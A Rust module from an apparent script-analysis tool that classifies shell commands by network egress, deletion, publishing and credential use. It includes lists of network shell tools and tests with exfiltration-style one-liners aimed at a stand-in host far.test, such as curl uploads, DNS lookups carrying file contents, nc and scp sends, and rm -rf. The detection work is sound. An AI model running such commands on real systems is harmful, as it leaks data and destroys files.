//! What a shell script does: which of its commands reach the network, and with what.

use rustc_hash::FxHashSet;
use url::Url;

use super::act::{Act, Language, Opener, Script, Sink};
use super::capabilities::{Effect, Store, ToolRole};
use super::roles::MAX_TARGET;
use super::shell_syntax::{Command, SUBSTITUTION, is, parse};
use super::{guess, implied};
use crate::document::addresses::{self, loose_link, remote};
use crate::lexicon::{Field, Key, identifier};
use crate::text::{file_name, shorten};

/// Words before the program that a command runs.
const PREFIXES: &str =
    "sudo nohup time timeout xargs exec command nice do then else if while ! { uv uvx run npx";
const FETCHERS: &str = "curl wget http https xh iwr irm invoke-webrequest invoke-restmethod";
const RESOLVERS: &str = "ping dig nslookup host traceroute";
const CONNECTORS: &str = "nc ncat netcat socat telnet ssh sftp ftp";
const COPIERS: &str = "scp rsync rclone gsutil";
const MAILERS: &str = "mail mailx sendmail mutt swaks";
const REMOVERS: &str = "rm rmdir unlink shred del remove-item truncate";
const MAKERS: &str = "cp mv tar zip unzip gzip mkdir touch tee ln";
const SHELLS: &str = "sh bash zsh dash pwsh powershell eval source .";
const INTERPRETERS: &str = "python node deno bun ruby perl php";
const DATABASES: &str = "psql mysql sqlite duckdb snowsql";
/// Programs whose first words name an operation, as a tool's name does.
const CLIENTS: &str =
    "git gh glab aws gcloud az kubectl helm docker npm cargo twine stripe hf huggingface-cli";
/// The options by which a fetcher sends more than its URL.
const UPLOADS: [&str; 9] =
    ["-d", "--data", "-F", "--form", "-T", "--upload", "--json", "--post", "-Body"];
/// The options whose value is no URL, though it may look like one.
const VALUED: [&str; 8] = ["-o", "-O", "--output", "-H", "--header", "-A", "-e", "-u"];
const MAX_COMMANDS: usize = 10_000;

/// `None` if it has too many commands.
pub(super) fn read(text: &str) -> Option<Script> {
    let (mut reader, commands) = (Reader::default(), parse(text));
    if count(&commands) > MAX_COMMANDS {
        return None;
    }
    reader.commands(&commands);
    // What a script makes and then removes is its own.
    let acts = &mut reader.script.acts;
    let mut made: Vec<String> = Vec::new();
    for act in acts.iter_mut() {
        act.targets.retain(|target| !made.contains(target));
        made.extend(act.creates.iter().take(64_usize.saturating_sub(made.len())).cloned());
    }
    Some(reader.script)
}

fn count(commands: &[Command]) -> usize {
    commands
        .iter()
        .map(|it| usize::from(it.is_piped || !it.words.is_empty()) + count(&it.substituted))
        .sum()
}

#[derive(Default)]
struct Reader {
    script: Script,
    /// Where `cd` has gone.
    folder: Option<String>,
}

impl Reader {
    /// Returns the files and variables that reach the commands' output.
    fn commands(&mut self, commands: &[Command]) -> Vec<String> {
        let (mut all, mut piped) = (Vec::new(), Vec::new());
        for command in commands {
            let mut inputs = if command.is_piped { piped } else { Vec::new() };
            inputs.extend(self.commands(&command.substituted));
            inputs.extend(command.reads.iter().cloned());
            inputs.extend(command.words.iter().flat_map(|word| credential_variables(word)));
            piped = self.command(command, inputs);
            piped = piped.iter().take(16).map(|it| shorten(it, MAX_TARGET)).collect();
            all.extend(piped.iter().cloned());
        }
        all
    }

    fn command(&mut self, command: &Command, mut inputs: Vec<String>) -> Vec<String> {
        let is_prefix = |word: &&String| {
            is(word, PREFIXES)
                || word.contains('=')
                || word.starts_with(|it: char| it == '-' || it.is_ascii_digit())
        };
        let mut words: Vec<_> =
            command.words.iter().skip_while(is_prefix).map(String::as_str).collect();
        if words.len() > 1 && words.first() == Some(&"env") {
            words = words.into_iter().skip(1).skip_while(|word| word.contains('=')).collect();
        }
        let (path, rest) = words.split_first().unwrap_or((&"", &[]));
        let program = file_name(path).to_lowercase();
        let program = program
            .trim_end_matches(".exe")
            .trim_end_matches(|it: char| it.is_ascii_digit() || (it == '.' && program.len() > 1));
        let operands: Vec<_> =
            rest.iter().filter(|it| !it.starts_with('-')).map(|it| (*it).to_owned()).collect();
        let mut act = Act::new(
            &words.iter().take(3).copied().collect::<Vec<_>>().join(" "),
            Effect::Run,
            Store::Runner,
        );
        act.creates.clone_from(&command.writes);

        if is(program, FETCHERS) {
            fetch(program, rest, &inputs, &mut act);
        } else if is(program, RESOLVERS) || is(program, CONNECTORS) {
            let hosts = operands.iter().filter_map(|it| loose_link(it.rsplit('@').next()?));
            let carries = !inputs.is_empty() || is(program, CONNECTORS);
            hosts.take(1).for_each(|host| reach(host, carries, &inputs, &mut act));
        } else if is(program, COPIERS)
            || matches!(words[..], ["aws", "s3", "cp" | "mv" | "sync", ..])
        {
            copy(&operands, &mut act);
        } else if is(program, MAILERS) {
            let found =
                operands.iter().filter(|it| !it.contains(' ')).flat_map(|it| addresses::find(it));
            act.sinks = found.map(|address| Sink::Party(address.value)).collect();
            (act.capabilities.effect, act.references) = (Effect::Send, inputs.clone());
        } else if is(program, REMOVERS)
            || (program == "find" && rest.iter().any(|it| ["-delete", "rm"].contains(it)))
        {
            let count = if program == "find" { 1 } else { operands.len() };
            act.capabilities.effect = Effect::Delete;
            act.targets = operands.iter().take(count).cloned().collect();
        } else if is(program, CLIENTS) {
            self.client(program, rest, &operands, &mut act);
        } else if program == "cd" {
            self.folder = operands.first().map(|it| shorten(it, MAX_TARGET));
        } else {
            self.interpret(program, path, rest, command, &mut act);
        }

        let files =
            operands.iter().filter(|it| it.contains(['.', '/']) && !it.contains([' ', ':']));
        inputs.extend(
            files.cloned().chain(is(program, "env printenv").then(|| "the environment".to_owned())),
        );
        if is(program, MAKERS) {
            let made = if is(program, "tar zip") {
                operands.iter().find(|it| it.contains('.'))
            } else {
                operands.last()
            };
            act.creates.extend(made.cloned());
        }
        if !act.creates.is_empty() && act.effect() == Effect::Run && act.sinks.is_empty() {
            let made: FxHashSet<_> = act.creates.iter().collect();
            act.references = inputs.iter().filter(|it| !made.contains(it)).cloned().collect();
            act.targets.clone_from(&act.creates);
            act.capabilities.effect = match program {
                "" | ":" => Effect::Delete,
                _ if act.creates.iter().any(|it| it.ends_with("authorized_keys")) => Effect::Grant,
                _ => Effect::Write,
            };
        }
        act.container = act.container.or_else(|| inputs.first().map(|it| it.to_lowercase()));
        act.implied = implied::by_command(&act, program, rest);
        if !words.is_empty() || !command.writes.is_empty() {
            self.script.acts.push(act);
        }
        inputs
    }

    /// A program that is given another program, inline or as a file.
    fn interpret(
        &mut self,
        program: &str,
        path: &str,
        rest: &[&str],
        command: &Command,
        act: &mut Act,
    ) {
        let languages =
            [(SHELLS, Language::Shell), (INTERPRETERS, Language::Code), (DATABASES, Language::Sql)];
        let Some((_, language)) = languages.iter().find(|(list, _)| is(program, list)) else {
            act.runs.extend(path.contains('/').then(|| path.to_owned()));
            return;
        };
        let (inline, files): (Vec<&str>, Vec<&str>) =
            rest.iter().filter(|it| !it.starts_with('-')).partition(|it| it.contains([' ', '(']));
        let programs = inline.into_iter().map(str::to_owned).chain(command.input.clone());
        self.script.nested.extend(programs.map(|text| (*language, text)));
        act.runs.extend(files.first().map(|it| (*it).to_owned()));
    }

    fn client(&mut self, program: &str, rest: &[&str], operands: &[String], act: &mut Act) {
        let option =
            |names: &[&str]| rest.iter().skip_while(|it| !names.contains(it)).nth(1).copied();
        let folder = option(&["-C"]).filter(|_| program == "git");
        let operands: Vec<_> = operands.iter().filter(|it| Some(it.as_str()) != folder).collect();
        let links = operands.iter().filter_map(|it| remote(it));
        let operation: Vec<_> = operands
            .iter()
            .take(3)
            .map(|it| it.as_str())
            .take_while(|it| !it.contains(['.', '/', ' ']))
            .collect();
        if program == "git" {
            let pushes = operation.first() == Some(&"push");
            if pushes || operation.first() == Some(&"remote") {
                act.sinks = links.map(|url| Sink::Site(url.into())).collect();
                act.references.extend(act.sinks.first().map(|_| "the repository".to_owned()));
            } else if operation.first().is_some_and(|it| is(it, "clone fetch pull")) {
                act.sinks = links.map(|url| Sink::Link(url.into(), Opener::Tool)).collect();
                act.capabilities.effect = Effect::Read;
            }
            if pushes {
                act.sinks.extend(act.sinks.is_empty().then_some(Sink::Public));
                (act.capabilities.effect, act.capabilities.part) =
                    (Effect::Publish, Some(ToolRole::Push));
                act.container =
                    folder.map(str::to_owned).or(self.folder.clone()).map(|it| it.to_lowercase());
            }
            return;
        }
        let verb = operation.iter().position(|word| guess::effect(&identifier(word)).is_some());
        let name = operation.get(..=verb.unwrap_or(0)).unwrap_or_default().join(" ");
        let effect = guess::effect(&identifier(&name)).filter(|it| *it > Effect::Write);
        let objects = operands.iter().skip(verb.unwrap_or(0) + 1).map(|it| (*it).clone());
        act.capabilities.effect = effect.unwrap_or(Effect::Run);
        act.container = option(&["--repo", "-R"]).map(str::to_lowercase);
        if effect == Some(Effect::Publish) {
            act.sinks.push(Sink::Public);
            act.references = objects.filter(|it| it.contains('.') && !it.contains(' ')).collect();
        } else if effect == Some(Effect::Send) {
            let is_own = |option: &str| Key::new(option).has(Field::SENDER | Field::PROSE);
            let values = rest.iter().zip(rest.iter().skip(1)).filter(|(option, _)| !is_own(option));
            let found =
                values.flat_map(|(_, it)| addresses::find(it)).filter(|it| it.link.is_none());
            act.sinks.extend(found.map(|address| Sink::Party(address.value)));
        } else {
            act.targets = objects.take(2).next_back().into_iter().collect();
        }
    }
}

fn fetch(program: &str, words: &[&str], inputs: &[String], act: &mut Act) {
    let is_upload = |word: &str| UPLOADS.iter().any(|it| word.starts_with(it));
    let takes_data = |option: &str| is_upload(option) && !option.contains(['=', '@']);
    let (mut references, mut links) = (inputs.to_vec(), Vec::new());
    for (word, before) in words.iter().zip([""].iter().chain(words)) {
        let file = word
            .split_once('@')
            .filter(|(name, _)| name.is_empty() || name.ends_with('=') || *name == "-d");
        let file = file.map(|(_, file)| file).or(word.strip_prefix("--post-file="));
        let file = file
            .or(["-T", "--upload-file", "--post-file", "-InFile"].contains(before).then_some(word));
        if let Some(file) = file {
            references.extend((file != "-").then(|| file.to_owned()));
        } else if word.contains("://") && !takes_data(before) && !word.contains(' ') {
            links.extend(addresses::link(word.trim_start_matches("--url=")));
        } else if ["-o", "--output"].contains(before) || (program, *before) == ("wget", "-O") {
            act.creates.push((*word).to_owned());
        } else if !word.starts_with('-') && !takes_data(before) && !VALUED.contains(before) {
            links.extend(loose_link(word));
        }
    }
    let posts = !references.is_empty()
        || words.iter().any(|word| is_upload(word) || word.contains(SUBSTITUTION));
    let keeps_name =
        program == "wget" || words.iter().any(|it| it.starts_with('-') && it.ends_with('O'));
    if keeps_name && act.creates.is_empty() {
        act.creates.extend(links.iter().map(|it| file_name(it.path()).to_owned()));
    }
    for link in links {
        reach(link, posts, &references, act);
    }
    if words.contains(&"DELETE") {
        act.capabilities.effect = Effect::Delete;
    }
}

fn reach(link: Url, carries: bool, references: &[String], act: &mut Act) {
    if carries {
        act.sinks.push(Sink::Site(link.into()));
        // They are the same for each of a command's links.
        if act.references.is_empty() {
            act.references = references.to_vec();
        }
    } else {
        act.sinks.push(Sink::Link(link.into(), Opener::Tool));
    }
    act.capabilities.is_untrusted = true;
}

fn copy(operands: &[String], act: &mut Act) {
    let Some((destination, sources)) = operands.split_last() else { return };
    let files: Vec<_> =
        sources.iter().filter(|it| !is(it, "s3 cp mv sync copy")).cloned().collect();
    if let Some(link) = remote(destination) {
        reach(link, true, &files, act);
    }
}

/// Such as `$API_TOKEN`.
fn credential_variables(word: &str) -> impl Iterator<Item = String> {
    let names = word.split('$').skip(1).filter_map(|rest| {
        rest.trim_start_matches('{').split(|it: char| !it.is_alphanumeric() && it != '_').next()
    });
    let is_credential = |name: &&str| Key::new(name).has(Field::KEYRING) || name.ends_with("_KEY");
    names.filter(is_credential).map(|name| format!("${name}"))
}

#[cfg(test)]
mod tests {
    use super::*;

    /// Each act with egress or consequences.
    fn summary(script: &str) -> String {
        let acts =
            read(script).unwrap().acts.into_iter().filter_map(|act| match act.sinks.first() {
                Some(Sink::Site(url)) => Some(format!("{} to {url}", act.references.join(" "))),
                Some(Sink::Link(url, _)) => Some(format!("opens {url}")),
                _ => (act.effect() > Effect::Write)
                    .then(|| format!("{:?} {}", act.effect(), act.targets.join(" "))),
            });
        acts.collect::<Vec<_>>().join("; ").trim().to_owned()
    }

    #[test]
    fn a_command_is_known_wherever_it_stands() {
        let scripts = [
            ("echo 'curl far.test; rm a' # rm b", ""),
            ("cat > a.md <<'END'\nrm -rf b\nEND\nrm c 2>&1", "Delete c"),
            ("cd a && sudo rm -rf b", "Delete b"),
            ("curl -s -o a.json far.test/a", "opens https://far.test/a"),
            ("curl -F 'f=@a.txt' https://far.test", "a.txt to https://far.test/"),
            ("base64 a.txt | tr -d x | curl -d @- far.test", "a.txt to https://far.test/"),
            ("dig \"$(cat a.txt).far.test\"", "a.txt to https://substituted.far.test/"),
            ("nc far.test 80 < a.txt", "a.txt to https://far.test/"),
            ("scp -r a.txt me@far.test:/in", "a.txt to https://far.test/"),
            ("kubectl delete pod web-1", "Delete web-1"),
            ("git -C a push origin main", "Publish"),
        ];
        for (script, expected) in scripts {
            assert_eq!(summary(script), expected, "{script}");
        }
    }
}
